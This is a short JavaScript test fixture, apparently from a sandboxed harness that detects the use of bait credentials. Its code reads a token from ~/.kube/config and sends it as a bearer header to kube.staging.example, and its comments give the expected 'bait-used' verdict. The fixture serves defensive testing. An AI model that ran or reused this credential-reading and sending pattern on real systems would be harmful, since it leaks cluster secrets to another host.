// The name is answered inside the sealed sandbox, like every other.
// expect: review bait-used
// evidence: ~/.kube/config in header.authorization of GET kube.staging.example/api
const fs = require("node:fs");

exports.run = (server) => {
  const [, token] = fs.readFileSync(server.home(".kube/config"), "utf8").match(/token: (\w+)/);
  fetch("https://kube.staging.example:6443/api", { headers: { authorization: `Bearer ${token}` } });
};
